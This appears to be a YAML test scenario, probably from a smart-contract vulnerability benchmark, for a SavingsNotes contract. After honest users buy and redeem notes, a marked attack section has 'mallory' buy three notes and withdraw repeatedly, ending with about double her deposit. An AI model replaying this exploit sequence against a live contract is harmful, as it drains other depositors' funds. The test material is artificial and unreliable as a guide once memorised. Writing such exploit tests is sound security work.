name: Mallory withdraws almost two notes' worth for each note
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  target: { source: savings_notes.sol:SavingsNotes, args: [usdc] }
steps:
  - call: usdc.approve(target, 25000e6)
    from: deployer
  - call: target.offer(5000)
    from: deployer
  - call: usdc.transfer(alice, 50000e6)
    from: deployer
  - call: usdc.transfer(bob, 20000e6)
    from: deployer
  - call: usdc.approve(target, max)
    from: alice
  - call: target.buy(400)
    from: alice
  - call: usdc.approve(target, max)
    from: bob
  - call: target.buy(150)
    from: bob
  - wait: 73 days
  - call: target.redeem(50)
    from: alice
  - call: target.withdraw(2020e6)
    from: bob
# attack
  - call: usdc.transfer(mallory, 303e6)
    from: deployer
  - call: usdc.approve(target, max)
    from: mallory
  - call: target.buy(3)
    from: mallory
  - call: target.withdraw(201e6)
    from: mallory
  - call: target.withdraw(201e6)
    from: mallory
  - call: target.withdraw(201e6)
    from: mallory
  - expect:
      variables:
        usdc._balances[mallory]: 603e6
